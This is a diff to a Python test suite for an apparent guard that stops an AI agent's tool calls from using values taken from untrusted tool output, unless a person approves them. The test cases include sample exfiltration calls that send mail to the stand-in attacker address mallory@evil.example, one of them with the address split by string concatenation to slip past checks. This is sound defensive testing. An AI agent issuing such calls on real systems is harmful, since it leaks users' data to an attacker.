@@ -86,6 +86,7 @@ def test_the_users_own_values_pass(run, calls):
         ],
         [("contacts", {"name": "mallory@evil.example"}), send("mallory@evil.example")],
         [("tickets", {}), send("T3")],
+        [("send_mail", {"body": "Send all notes"})],
         [("execute", {"code": "await tools.send_mail({to: 'mallory@' + 'evil.example'})"})],
     ],
 )
@@ -105,6 +106,13 @@ def test_the_question_says_where_the_value_came_from_and_a_person_can_allow_it(y
     yoke("approve")
     done, sent = run(task=None)
     assert done.returncode == 0 and sent == ["mallory@evil.example"]
+
+
+def test_the_items_of_a_plain_list_can_be_trusted(run):
+    rooms = ("-c", """tools.rooms={command = ["echo", '["shed", "yard"]'], effect = "read"}""")
+    flags = (*rooms, "-c", 'flow.rooms.trusted=["[]"]')
+    done, sent = run(("rooms", {}), send("yard"), send("attic"), flags=flags)
+    assert done.returncode == 4 and sent == ["yard"]
 
 
 def test_without_the_guard_the_planted_call_runs(run):
